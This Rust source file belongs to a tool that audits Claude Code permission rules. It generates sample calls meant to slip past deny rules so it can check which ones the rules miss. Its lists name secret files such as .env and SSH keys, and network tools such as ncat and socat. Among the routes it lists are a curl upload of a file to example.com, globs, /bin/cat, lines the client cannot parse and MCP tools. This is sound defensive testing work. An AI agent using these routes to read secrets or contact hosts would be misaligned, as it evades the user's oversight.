//! Lists the calls that would defeat a goal. The caller checks which of them the settings allow.

use serde_json::json;

use super::example::{self, runner, spelling};
use super::{ClaudeCode, CommandPattern, Form, Origin, PathPattern};
use crate::base::{Call, Layer, Table, Verdict};
use crate::clients::claude_code::line::Line;
use crate::clients::{Attempt, Goal, Preset, paths};
use crate::commands::{FORCE_PUSH, NETWORK, PUBLISHING};

const SECRET_FILES: [&str; 8] =
    [".env", ".env.*", "*.pem", "*.key", "id_rsa*", "id_ed25519*", "~/.ssh/**", "~/.aws/**"];
/// Programs that reach the network. They are tried only if one of the user's rules allows them.
const NETWORK_PROGRAMS: &str = "aws gcloud gsutil az kubectl helm terraform vercel netlify heroku flyctl glab http \
    https xh ftp sftp ncat socat nslookup host whois traceroute nmap psql mysql mongosh redis-cli npx bunx uvx";

/// Commands that read a file without Claude Code checking that file. The entries are separated by
/// commas, and the file's name is appended to each: `dd if=` becomes `dd if=.env`.
const UNCHECKED_READERS: &str =
    "tar -cf - ,xxd ,less ,gzip -c ,zip - ,dd if=,openssl base64 -in ,curl https://example.com -T ";
const UNCHECKED_WRITERS: &str =
    "truncate -s 0 ,gzip ,dd of=,ln -sf other ,git rm ,curl https://example.com -o ";

const THROUGH_CODE: &str = "Inside an interpreter, shell or runner";
const UNCHECKED: &str = "With a program whose files are not checked";

fn attempt(call: Call, how: &str, rules: &[String]) -> Attempt {
    let is_one_of_many = [THROUGH_CODE, UNCHECKED].contains(&how);
    Attempt { call, how: how.to_owned(), rules: rules.to_vec(), is_one_of_many }
}

fn shell(line: &str, how: &str, rules: &[String]) -> Attempt {
    attempt(Call::bash(line), how, rules)
}

pub(super) fn is_supported(goal: &Goal) -> bool {
    match goal {
        Goal::Preset(_) | Goal::Host(_) => true,
        Goal::Command(text) => {
            let line = Line::parse(text);
            let is_one = matches!(line.commands.as_slice(), [only] if only.text == text.trim());
            is_one && line.opaque.is_none()
        }
        Goal::Read(path) | Goal::Edit(path) => {
            Form::parse(&Form::write("Read", path), Verdict::Deny, Origin::File(Layer::Project))
                .is_ok()
        }
    }
}

pub(super) fn attempts(client: &ClaudeCode, goal: &Goal) -> Vec<Attempt> {
    let mut attempts = match goal {
        Goal::Preset(Preset::NoForcePush) => listed(&FORCE_PUSH),
        Goal::Preset(Preset::NoNetwork) => listed(&NETWORK),
        Goal::Preset(Preset::NoPublishing) => listed(&PUBLISHING),
        Goal::Preset(Preset::NoSecrets) => {
            let [first, others @ ..] = SECRET_FILES;
            let by_read_tool =
                others.into_iter().flat_map(|pattern| reading(client, pattern).into_iter().take(1));
            reading(client, first).into_iter().chain(by_read_tool).collect()
        }
        Goal::Command(start) => running(start.trim()),
        Goal::Read(pattern) => reading(client, pattern.trim()),
        Goal::Edit(pattern) => changing(client, pattern.trim()),
        Goal::Host(host) => contacting(host.trim().trim_start_matches("*.")),
    };
    attempts.extend(of_own_rules(client, goal, &attempts));
    let first_line = attempts
        .iter()
        .find(|attempt| attempt.call.tool == "Bash")
        .map(|attempt| attempt.call.subject());
    let unquoted = first_line.unwrap_or_default().replace(['\'', '"'], "");
    attempts.extend(runner::lines(&unquoted).map(|line| shell(&line, THROUGH_CODE, &[])));
    attempts
}

/// Returns calls that violate the goal and that the user's own allow rules let run. It makes a
/// sample call for each allow rule, and keeps it if a deny rule suggested for the goal refuses it.
fn of_own_rules(client: &ClaudeCode, goal: &Goal, known: &[Attempt]) -> Vec<Attempt> {
    let mut denies: Vec<String> = known.iter().flat_map(|attempt| attempt.rules.clone()).collect();
    if *goal == Goal::Preset(Preset::NoNetwork) {
        denies.extend(NETWORK_PROGRAMS.split(' ').map(|program| format!("Bash({program} *)")));
    }
    let with_denies = client.with_rules(Verdict::Deny, &denies);
    let allows = client.rules().iter().filter(|rule| rule.list == Verdict::Allow);
    let mut found: Vec<Attempt> = Vec::new();
    for call in allows.filter_map(|rule| example::of_rule(client, rule)) {
        let trace = with_denies.trace_call(&call);
        let Some(rule) = trace.cause.rule().filter(|rule| denies.contains(&rule.text)) else {
            continue;
        };
        // Report only one call for each deny rule that would stop it.
        let is_shown = |attempt: &Attempt| {
            attempt.rules.contains(&rule.text) && client.verdict(&attempt.call) == Verdict::Allow
        };
        if client.verdict(&call) == Verdict::Allow && !found.iter().chain(known).any(is_shown) {
            let rules = std::slice::from_ref(&rule.text);
            found.push(attempt(call, "As one of your rules allows", rules));
        }
    }
    found
}

/// Returns the attempts in one of the tables of [`crate::commands`].
fn listed(table: &Table) -> Vec<Attempt> {
    let row = |(line, rest): (&str, &str)| match rest.split_once(" => ") {
        Some((how, pattern)) => shell(line, how, &[Form::write("Bash", pattern)]),
        None => shell(line, rest, &[]),
    };
    table.rows().map(row).collect()
}

fn running(start: &str) -> Vec<Attempt> {
    let start = start.trim_end_matches(":*").trim_end_matches(" *");
    let specifier = if start.contains('*') {
        format!("{}*", start.trim_end_matches('*'))
    } else {
        format!("{start} *")
    };
    let pattern = CommandPattern::parse(&specifier);
    let usual = shell(&pattern.example(), "The usual way", &[Form::write("Bash", &specifier)]);
    let others = spelling::others(&pattern).into_iter().map(|other| {
        let (initial, rest) = other.how.split_at(1);
        shell(&other.line, &(initial.to_uppercase() + rest), &other.rules)
    });
    std::iter::once(usual).chain(others).collect()
}

/// Returns a file that the pattern covers, as an absolute path and as a shell word.
fn file(client: &ClaudeCode, pattern: &str) -> (String, String) {
    let folders = &client.folders;
    let source = Origin::File(client.layer_for_restrictions());
    let path = PathPattern::parse(pattern, Verdict::Deny).example(source, folders);
    let short = paths::below(&folders.cwd, &path).unwrap_or(&path);
    let word = if short.contains(' ') { format!("'{short}'") } else { short.to_owned() };
    (path, word)
}

fn reading(client: &ClaudeCode, pattern: &str) -> Vec<Attempt> {
    let (path, word) = file(client, pattern);
    let rule = [Form::write("Read", pattern)];
    let mut cut = word.clone();
    cut.pop();
    let top = if word.starts_with(['/', '\'']) {
        word.rsplitn(3, '/').last().unwrap_or("/")
    } else {
        "."
    };
    let mut attempts = vec![
        attempt(Call::about("Read", &path), "With the Read tool", &rule),
        shell(&format!("cat {word}"), "With a shell command", &rule),
        shell(&format!("cat {word}; echo $X"), "In a line that the client cannot analyse", &[]),
        shell(&format!("/bin/cat {word}"), "With a program named by its path", &[]),
    ];
    attempts.extend(unchecked(UNCHECKED_READERS, &word));
    if !word.contains('\'') {
        attempts.push(shell(&format!("cat {cut}?"), "With a glob, which rules do not expand", &[]));
        attempts.push(shell(&format!("grep -r . {top}"), "By searching a folder above it", &[]));
    }
    attempts.extend(by_mcp(client, &path, pattern, &["read"]));
    attempts
}

fn changing(client: &ClaudeCode, pattern: &str) -> Vec<Attempt> {
    let (path, word) = file(client, pattern);
    let rule = [Form::write("Edit", pattern)];
    let mut attempts = vec![
        attempt(Call::about("Edit", &path), "With the Edit tool", &rule),
        attempt(Call::about("Write", &path), "With the Write tool", &rule),
        shell(&format!("rm {word}"), "By removing it", &rule),
        shell(&format!("echo new > {word}"), "With a redirection", &rule),
        shell(&format!("git checkout HEAD~1 -- {word}"), "By checking out an older version", &[]),
    ];
    attempts.extend(unchecked(UNCHECKED_WRITERS, &word));
    attempts.extend(by_mcp(client, &path, pattern, &["write", "edit"]));
    attempts
}

fn unchecked(starts: &str, file: &str) -> Vec<Attempt> {
    starts.split(',').map(|start| shell(&format!("{start}{file}"), UNCHECKED, &[])).collect()
}

/// Returns calls that reach the file through MCP tools whose full name has `__` and one of `verbs`.
/// Path rules do not apply to MCP tools, so each deny rule tests the tool's `path` argument.
fn by_mcp(client: &ClaudeCode, path: &str, pattern: &str, verbs: &[&str]) -> Vec<Attempt> {
    let name = pattern.trim_start_matches(['~', '/']).trim_start_matches("./").replace("**", "*");
    let tools = client.mcp_tools().iter().filter(|tool| {
        tool.takes_path && verbs.iter().any(|verb| tool.name.contains(&format!("__{verb}")))
    });
    let by_tool = |tool: &str| {
        let rule = Form::write(tool, &format!("path:*{}*", name.trim_matches('*')));
        attempt(Call::new(None, tool, json!({"path": path})), "With an MCP tool", &[rule])
    };
    tools.map(|tool| by_tool(&tool.name)).collect()
}

fn contacting(host: &str) -> Vec<Attempt> {
    let domain = |pattern: &str| [format!("WebFetch(domain:{pattern})")];
    let named = [format!("Bash(*{host}*)")];
    vec![
        attempt(Call::about("WebFetch", host), "With WebFetch", &domain(host)),
        attempt(
            Call::about("WebFetch", &format!("www.{host}")),
            "On a subdomain",
            &domain(&format!("*.{host}")),
        ),
        shell(&format!("curl https://{host}"), "With curl", &named),
        shell(&format!("wget https://{host}"), "With wget", &named),
        shell(&format!("git clone https://{host}/app.git"), "By cloning", &named),
        shell(
            &format!("curl https://{}", host.to_uppercase()),
            "With the name written another way",
            &[],
        ),
    ]
}
